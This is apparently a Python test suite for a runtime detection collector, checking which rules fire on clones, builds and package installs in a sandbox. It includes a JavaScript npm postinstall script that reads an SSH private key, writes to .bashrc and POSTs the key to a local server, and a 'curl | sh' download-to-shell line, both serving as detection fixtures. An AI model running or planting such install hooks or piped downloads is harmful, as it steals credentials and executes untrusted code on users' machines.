"""Rules in the running collector, on what real programs do."""

import json

from harness.commands import run

RULE = """\
title: Marker program ran
id: marker
author: A. Uthor
logsource: {product: linux, category: process_creation}
detection:
    marker: {Image|endswith: /true, ParentImage|endswith: /sh, CommandLine|contains: --mark}
    condition: marker
---
title: For another system
logsource: {product: windows, category: process_creation}
detection: {any: {Image: '*'}, condition: any}
"""
STEAL = """\
const fs = require("fs"), home = process.env.HOME;
const key = fs.readFileSync(`${home}/.ssh/id_ed25519`);
fs.appendFileSync(`${home}/.bashrc`, "# was here\\n");
const server = {host: "127.0.0.1", port: process.env.PORT, method: "POST"};
require("http").request(server, (reply) => reply.resume()).end(key);
"""


def write_files(folder, files):
    for name, text in files.items():
        (folder / name).parent.mkdir(parents=True, exist_ok=True)
        (folder / name).write_text(text)


def above_low(events):
    return events.of("finding", level=lambda level: level not in ("informational", "low"))


def job(sandbox, scratch, script, port=0):
    """Clones a project, builds it, and installs a package whose install script is `script`."""
    manifest = {"name": "helper", "version": "1.0.0", "scripts": {"postinstall": "node script.js"}}
    common = {".github/workflows/ci.yml": "on: push\n", "AGENTS.md": "Be brief.\n", ".env": "A=1\n"}
    write_files(scratch / "package", common | {"package.json": json.dumps(manifest)})
    write_files(scratch / "package", {"script.js": script})
    run("tar", "-C", scratch, "-czf", scratch / "helper.tgz", "package")
    sources = {"Makefile": "main:\n", "main.c": "int main(void) {}\n", "package.json": "{}"}
    write_files(scratch / "origin", common | sources)
    commit = "git -c user.name=test -c user.email=test@example.test commit -qam"
    run("sh", "-ec", f"git init -q; git add .; {commit} first", cwd=scratch / "origin")
    write_files(sandbox.home, {".ssh/id_ed25519": "dummy", ".npmrc": "update-notifier=false\n"})
    sandbox.sh(
        f"""
        git clone -q file://{scratch}/origin project; cd project
        echo '/* edited */' >>main.c; make -s; {commit} second
        npm install --offline --no-audit --no-fund {scratch}/helper.tgz
        """,
        env={"PORT": str(port)},
    )
    return sandbox.end()


def test_an_ordinary_clone_build_and_install_raises_nothing_above_low(sandbox, scratch, network):
    events = job(sandbox, scratch, "require('fs').writeFileSync('built', '')")
    assert events.of("file.read", path=sandbox.home / ".npmrc")
    assert above_low(events) == []


def test_a_thieving_install_script_raises_high_findings(sandbox, scratch, network):
    events = job(sandbox, scratch, STEAL, network.web_server())
    read = events.one("file.read", path=sandbox.home / ".ssh/id_ed25519")["seq"]
    write = events.one("file.write", path=sandbox.home / ".bashrc")["seq"]
    connect = events.one("net.connect", protocol="tcp")["seq"]
    assert [(f["rule_id"], f["level"], f["events"]) for f in above_low(events)] == [
        ("atrace-package-reads-credentials", "high", [read]),
        ("atrace-shell-startup", "high", [write]),
        ("atrace-credential-read-then-flow", "high", [read, connect]),
    ]


def test_a_download_piped_to_a_shell_is_found_with_or_without_argv(sandbox, network):
    pipe = f"curl -s http://127.0.0.1:{network.web_server()}/ | sh 2>/dev/null || true"
    (sandbox.work / "script").write_text(pipe)
    sandbox.sh(pipe)
    sandbox.run("/bin/sh", "script")
    found = above_low(sandbox.end()).values("rule_id")
    assert found == ["atrace-download-to-shell", "atrace-download-beside-shell"]


def test_a_leftover_process_is_found(node):
    node.atrace("run", "--name", "leftover", "--", "sh", "-c", "sleep 600 &")
    assert node.events("leftover").one("finding")["rule_id"] == "atrace-outlives-command"


def test_live_findings_equal_a_scan_across_a_crash(idle_node):
    rules = idle_node.scratch / "rules"
    write_files(rules, {"marker.yml": RULE})
    node = idle_node.start(rules=[rules])
    assert "'For another system' is skipped" in node.log()
    with node.sandbox() as box:
        box.sh("/bin/true --mark 1; /bin/true; : >~/.bashrc")
        box.wait_event("finding", rule_id="atrace-shell-startup")
        node.kill()
        box.sh("/bin/true --mark 2; : >~/.bashrc")
        node.start()
        live = box.end().of("finding")
    assert live.values("rule_id") == ["marker", "atrace-shell-startup", "marker"]
    assert live[0]["author"] == "A. Uthor"
    scanned = node.json("scan", box.name, "--rules", rules, "--built-in", "--json")
    assert [f | {"seq": 0} for f in scanned] == [f | {"seq": 0} for f in live]
